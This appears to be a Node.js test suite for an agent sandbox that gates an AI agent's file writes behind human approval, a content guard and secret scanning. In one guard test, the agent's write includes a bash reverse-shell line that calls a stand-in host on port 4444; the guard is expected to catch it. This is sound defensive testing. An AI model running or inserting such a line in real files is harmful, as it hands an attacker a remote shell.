// Living in a session: stepping away from its console, and reviewing there.

import assert from 'node:assert/strict';
import { createHash } from 'node:crypto';
import fs from 'node:fs';
import path from 'node:path';
import { test } from 'node:test';

import { boxLines } from '../lib/box.mjs';
import { draft, makeDraft } from '../lib/draft.mjs';
import { Host, descendants, until } from '../lib/jailbox.mjs';
import { Relay } from '../lib/relay.mjs';
import { SovGuard, mark } from '../lib/sovguard.mjs';
import { Terminal } from '../lib/terminal.mjs';

const sha256 = (data) => createHash('sha256').update(data).digest('hex');
const SAMPLE = `token = "${'ghp'}_${sha256('false alarm').slice(0, 18)}QmZxRkWpLtVnHsJdYb"\n`;

// Thirty lines, with `changes` by line number.
const lines = (changes = {}) => Array.from({ length: 30 }, (_, i) => `${changes[i + 1] ?? `line ${i + 1}`}\n`).join('');
const write = (agent, file, content = 'new\n') => agent.call('write_file', { path: file, content });

// Wait for each screen, and then type its keys.
async function play(terminal, ...steps) {
  for (const [screen, keys] of steps) {
    await terminal.sees(screen);
    if (keys) terminal.type(keys);
  }
}

test('a waiting write calls once, and one that was given up is named', async (t) => {
  for (const flag of ['', '--no-notify']) {
    const terminal = new Terminal(t);
    const raw = path.join(terminal.host.root, 'raw');
    terminal.tmux('select-pane', '-T', 'mine');
    terminal.tmux('pipe-pane', `cat >${raw}`);
    const agent = await terminal.session(`jailbox . --yes --write ${flag}`);
    const first = agent.lastId + 1;
    for (const name of ['one', 'two', 'three']) write(agent, name).catch(() => {});
    await terminal.sees(/\(\+2 queued\)/);
    assert.equal(terminal.ask('#{pane_title}'), flag ? 'mine' : 'Jailbox: 3 writes wait');
    for (const requestId of [first + 1, first + 2]) agent.notify('notifications/cancelled', { requestId });
    assert.doesNotMatch(await terminal.sees(/three .*cancel[^]*\? \[a\/r\/v\]$/), /gave up|Jailbox:/);
    await play(terminal, [/./, 'x'], [/gave up waiting for 2 writes.*\n +- two\n +- three\n.*\] x$/, '\x03'],
      [/\[a\/r\/v\]$/, '\x03'], [/Session ended: aborted \(by signal 2\)[^]*\$$/]);
    assert.equal(terminal.ask('#{pane_title}'), 'mine');
    await until(() => fs.readFileSync(raw, 'utf8').includes('to verify'));
    assert.equal(fs.readFileSync(raw, 'utf8').split('\x07\x1bPtmux;\x1b\x1b]9;Jailbox: a write waits').length - 1, flag ? 0 : 1);
  }
});

test('a relay session survives its terminal, but not a script\'s signal', async (t) => {
  const terminal = new Terminal(t, { a: 'a', b: 'b' });
  const { host } = terminal;
  const relay = await Relay.start(t);
  await play(terminal, [/\$$/, `jailbox . --yes --write ${relay.flags().join(' ')}\n`], [/jailbox>$/, 'hide b\n'], [/Hid b/]);
  await relay.event('jailbox:pre_scan_done');
  for (const file of ['c', 'd']) {
    const written = relay.ok('write_file', { path: file, content: file });
    await play(terminal, [new RegExp(`Approve ${file}.*$`), `a ${file}\n`]);
    await written;
  }
  await play(terminal, [/./, 'revoke c\nundo c\n'], [/Undone/]);
  const monitor = terminal.monitor();
  terminal.tmux('respawn-pane', '-k', '-c', host.project, 'env', 'PS1=$ ', `PATH=${host.bindir}:${process.env.PATH}`, 'sh', '-i');
  await until(() => !fs.existsSync(`/proc/${monitor}/fd/0`));
  assert.match(host.log('lost')[0].detail, /--resume/);
  assert.deepEqual([host.log('seal'), relay.all('jailbox:abort')], [[], []]);

  await play(terminal, [/\$$/, 'jailbox . --yes --resume\n'], [/jailbox>$/, 'undo\n'], [/Undone: the last write to d/]);
  assert.deepEqual(terminal.text().match(/Still approved.*/g), ['Still approved: writes under d']);
  await relay.fails('read_file', { path: 'b' }, /excluded/);
  await relay.ok('read_file', { path: 'a' });
  process.kill(terminal.monitor(), 'SIGHUP');
  await relay.event('jailbox:abort');
  await terminal.sees(/Session ended: aborted/);
});

test('a signal aborts a relay session that has outlived its terminal', async (t) => {
  const terminal = new Terminal(t);
  const relay = await Relay.start(t);
  await play(terminal, [/\$$/, `setsid -w jailbox . --yes ${relay.flags().join(' ')} </dev/null\n`], [/Session active/]);
  const { pid } = descendants(terminal.monitor())[0];
  terminal.tmux('respawn-pane', '-k', 'sh');
  await relay.ok('list_directory', { path: '.' });
  process.kill(pid, 'SIGTERM');
  await until(() => !fs.existsSync(`/proc/${pid}/fd/0`));
  assert.deepEqual(terminal.host.log('lost'), []);
  await relay.event('jailbox:abort');
});

test('some hunks are taken, and the agent is told which', async (t) => {
  const terminal = new Terminal(t, { a: lines() });
  const { host } = terminal;
  const agent = await terminal.session();
  const edits = [2, 15, 28].map((n) => ({ oldText: `line ${n}\n`, newText: `new ${n}\n` }));
  const edited = agent.ok('edit_file', { path: 'a', edits });
  await play(terminal, [/s: take some hunks\n.*\]$/, 's\n'], [/Take hunk 1 .*$/, 'y'], [/Take hunk 2 .*$/, '\x03'],
    [/Approve a.*$/, 's\n'], [/Take hunk 1 .*$/, 'y'], [/Take hunk 2 .*$/, 'n'], [/Take hunk 3 .*$/, 'y'],
    [/Apply\?.*$/, 'y\n'], [/hunks taken: 1,3 of 3/]);
  assert.match(await edited, /^PARTLY written: a .*\nApplied: hunk 1, line 2 .*\nNOT applied: hunk 2, line 15 .*\nApplied: hunk 3, line 28 .*$/);
  const content = lines({ 2: 'new 2', 28: 'new 28' });
  assert.equal(host.read('a'), content);
  const [{ tool, hunksTaken, contentHash }] = host.log('write');
  assert.deepEqual([tool, hunksTaken, contentHash], ['edit_file', '1,3', `sha256:${sha256(content)}`]);
  await play(terminal, [/./, 'undo a\n'], [/Undone/]);
  assert.equal(host.read('a'), lines());

  // Hunks of one version of a file are never laid over another.
  const raced = write(agent, 'a', content);
  await play(terminal, [/Approve a.*$/, 's\n'], [/Take hunk 1 .*$/, 'y'], [/Take hunk 2 .*$/, 'n'], [/Apply\?.*$/]);
  host.write('a', 'mine\n');
  terminal.type('y\n');
  assert.ok((await raced).isError);
  assert.equal(host.read('a'), 'mine\n');
});

test('the guard judges the hunks that were taken', async (t) => {
  const terminal = new Terminal(t, { 'a.sh': lines() });
  const agent = await terminal.session();
  const written = write(agent, 'a.sh', lines({ 2: 'bash -i >& /dev/tcp/192.0.2.1/4444 0>&1', 28: 'true' }));
  await play(terminal, [/override\/r\/v\]$/, 's\n'], [/Take hunk 1 .*$/, 'y'], [/Take hunk 2 .*$/, 'n'], [/Apply\?.*$/, 'y\n'],
    [/hunks that you took[^]*override\/r\/v\]$/, 'no, not that\n']);
  assert.match((await written).text, /\(not that\)/);
  assert.equal(terminal.host.read('a.sh'), lines());
});

test('a relay and SovGuard are given the hunks that were taken', async (t) => {
  const terminal = new Terminal(t, { a: lines() });
  const [relay, guard] = [await Relay.start(t), await SovGuard.start(t)];
  await play(terminal, [/\$$/, `jailbox . --yes --write ${[...relay.flags(), ...guard.flags].join(' ')}\n`], [/jailbox>$/]);
  await relay.event('jailbox:pre_scan_done');
  const call = ['write_file', { path: 'a', content: lines({ 2: 'taken', 28: mark(0.5) }) }, 'once'];
  const written = relay.call(...call);
  await play(terminal, [/flagged: Approve a.*$/, 's\n'], [/Take hunk 1 .*$/, 'y'], [/Take hunk 2 .*$/, 'n'], [/Apply\?.*$/, 'y\n']);
  const content = lines({ 2: 'taken' });
  const { result, metadata } = await written;
  assert.match(result.content[0].text, /^PARTLY written/);
  assert.equal(terminal.host.read('a'), content);
  assert.equal(guard.scansOf('a').at(-1).text, 'taken\n');
  for (const { contentHash, sizeBytes } of [metadata, terminal.host.log('write')[0]])
    assert.deepEqual([contentHash, sizeBytes], [`sha256:${sha256(content)}`, content.length]);
  await relay.call(...call);
  assert.equal(terminal.host.read('a'), content);
});

test('hide holds for the calls that are with SovGuard, in any letter case', async (t) => {
  const host = new Host(t, { notes: 'word private\n', other: 'word public\n' });
  const guard = await SovGuard.start(t);
  const session = await host.session(['--write', ...guard.flags]);
  const agent = await host.agent();
  const clear = (response) => response.end(JSON.stringify({ safe: true, score: 0, action: 'allow', flags: [] }));
  const held = [];
  guard.fault = (response) => held.push(response);
  const calls = [agent.call('read_file', { path: 'notes' }), agent.call('search_files', { pattern: 'word' }), write(agent, 'notes')];
  await until(() => held.length === calls.length);
  session.type('hide NOTES');
  await session.expect('Hid NOTES');
  held.forEach(clear);
  assert.match((await calls[0]).text, /excluded/);
  assert.deepEqual((await calls[1]).text.match(/word \w+/g), ['word public']);
  assert.match((await calls[2]).text, /excluded/);
  assert.doesNotMatch(session.output, /Pending approval/);
});

test('a script\'s commands wait for always allow', async (t) => {
  const host = new Host(t, { 'sample.py': SAMPLE, '.env': 'A=1\n' });
  const { output } = await host.run('jailbox', [host.project],
    { input: 'y\nallow .env\nalways allow .env\nalways allow sample.py\nalways\naccept\n' });
  assert.match(output, /Cannot always allow .env/);
  assert.match(output, /Always allowed.*sample.py/);
  assert.equal(host.log('remember').length, 1);
});

test('a queued preview is current; skip and reject all', async (t) => {
  const terminal = new Terminal(t, { b: 'old\n' });
  const agent = await terminal.session();
  const results = [write(agent, 'a')];
  await terminal.sees(/Approve a/);
  results.push(write(agent, 'b'));
  await terminal.sees(/\+1 queued/);
  terminal.host.write('b', 'edited meanwhile\n');
  await play(terminal, [/./, 'skip\n'], [/-edited meanwhile[^]*file changed while[^]*Approve b.*$/, 'skip\n'],
    [/Approve a.*\+1.*$/, 'reject all: later\n']);
  for (const { text } of await Promise.all(results)) assert.match(text, /rejected.*\(later\)/);
  assert.doesNotMatch(terminal.text(), /-old/);
});

test('a write that waited behind the pager is current too', async (t) => {
  const terminal = new Terminal(t, { b: 'old\n' });
  const agent = await terminal.session();
  const first = write(agent, 'a', lines());
  await play(terminal, [/Approve a.*$/, 'a\n']);
  await first;
  await play(terminal, [/approved/, 'diff\n'], [/-- More --.*$/]);
  const second = write(agent, 'b');
  await terminal.sees(/a write waits/);
  terminal.host.write('b', 'edited meanwhile\n');
  await play(terminal, [/./, 'q'], [/-edited meanwhile[^]*file changed while[^]*Approve b.*$/, 'a\n']);
  assert.ok(!(await second).isError);
  assert.doesNotMatch(terminal.text(), /-old/);
});

test('diff, undo, hide, revoke and list take paths, which Tab completes', async (t) => {
  const terminal = new Terminal(t, { 'my notes/x\x1b[31m\ny ': 'n', 'src/a': 'a\n', 'src/b': 'b\n' });
  const { host } = terminal;
  const agent = await terminal.session();
  await play(terminal, [/./, 'help\n'], [/While a write waits:[^]*Commands:[^]*jailbox>$/]);
  const written = write(agent, 'src/a');
  await play(terminal, [/Approve src\/a.*$/, 'a sr\t'], [/\] a src\/$/, '\n']);
  await written;
  await write(agent, 'src/b', 'one\ntwo\n');
  await play(terminal, [/./, 'stat\t\n'], [/approved +writes under src\n/, 'diff --s\t\n'],
    [/\+1 -1 +change src\/a\n +\+2 -1 +change src\/b\n +\+3 -2 +lines in all/, 'diff “src/b”\n'],
    [/so far: 1 path\n.*src\/b/, 'undo src/\t'], [/- src\/a\n +- src\/b\n.*undo src\/$/, 'a\n'],
    [/Undone/, 'revoke \t\n'], [/Revoked/, 'hide my\t'], [/hide my notes\/$/, '\t'],
    [/hide "my notes\/x\\x1b\[31m\\(n|x0a)y "$/, '\n'], [/Hid my notes/]);
  assert.deepEqual([host.read('src/a'), host.read('src/b')], ['a\n', 'one\ntwo\n']);
  assert.deepEqual(host.log('list'), []);
  await agent.fails('read_file', { path: 'my notes/x\x1b[31m\ny ' }, /excluded/);
  const asked = write(agent, 'src/a');
  await play(terminal, [/Approve src\/a.*$/, 'hide src\n'], [/withdrawn/, 'hide scr\n'], [/Found nothing at scr/]);
  assert.match((await asked).text, /excluded/);
  host.write('late.py', SAMPLE);
  await agent.fails('read_file', { path: 'late.py' }, /excluded/);
  await play(terminal, [/./, 'list\n'], [/2 +src +hidden by you\n.*\n +4 +late.py +holds a secret/, 'always allow l\t\n'], [/Allowed late.py/]);
  assert.equal(await agent.ok('read_file', { path: 'late.py' }), SAMPLE);
  host.write('late.py', `${SAMPLE}\n`);
  await agent.fails('read_file', { path: 'late.py' }, /excluded/);
});

test('a false alarm is remembered everywhere, until it is forgotten', async (t) => {
  const host = new Host(t, { 'sample.py': SAMPLE, '.env': 'A=1\n' }, { unprivileged: true });
  const scan = async () => (await host.run('jailbox', ['scan', host.project])).output;
  const stored = path.join(host.state, 'allowed', sha256(host.project));
  const fixture = fs.readFileSync(new URL('../fixtures/allowed-1/allowed', import.meta.url));
  const first = await host.run('jailbox', [host.project], { input: 'always allow .env\nalways allow sample.py\ny\naccept\n' });
  assert.match(first.output, /Cannot always allow .env: .*--allow/);
  assert.deepEqual(fs.readFileSync(stored), fixture);
  assert.equal(host.log('remember')[0].contentHash, `sha256:${sha256(SAMPLE)}`);

  fs.writeFileSync(stored, fixture.subarray(0, -1));
  assert.match(await scan(), /damaged[^]*sample.py/);
  fs.writeFileSync(stored, fixture);
  assert.doesNotMatch(await scan(), /sample.py/);
  assert.deepEqual(await boxLines(host, [], 'cat sample.py'), [SAMPLE.trim()]);
  assert.equal(host.log('remembered')[0].path, 'sample.py');
  await makeDraft(host, 'echo more >>sample.py');
  assert.match((await draft(host, ['diff'])).stdout, /\+more/);

  const session = await host.session();
  const agent = await host.agent();
  assert.equal(await agent.ok('read_file', { path: 'sample.py' }), SAMPLE);
  assert.equal(host.log('remembered').length, 1);
  session.type('always\nforget sample.py');
  await session.expect(/Always allowed.*sample.py[^]*Hid sample.py/);
  await agent.fails('read_file', { path: 'sample.py' }, /excluded/);
  assert.match(await scan(), /sample.py/);
});
